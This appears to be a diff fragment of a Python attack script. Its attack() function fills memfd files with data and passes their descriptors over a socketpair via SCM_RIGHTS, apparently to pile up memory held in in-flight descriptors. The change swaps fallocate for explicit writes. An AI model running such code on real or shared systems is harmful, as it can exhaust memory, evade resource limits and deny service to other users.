@@ -19,7 +19,7 @@ def attack():
     arena.held.extend(socket.socketpair())
     for filled in range(4, arena.SIZE + 4, 4):
         fd = os.memfd_create("filler")
-        os.posix_fallocate(fd, 0, 4 * arena.MB)
+        os.write(fd, b"x" * (4 * arena.MB))
         arena.held[0].sendmsg(
             [b"x"], [(socket.SOL_SOCKET, socket.SCM_RIGHTS, struct.pack("i", fd))]
         )
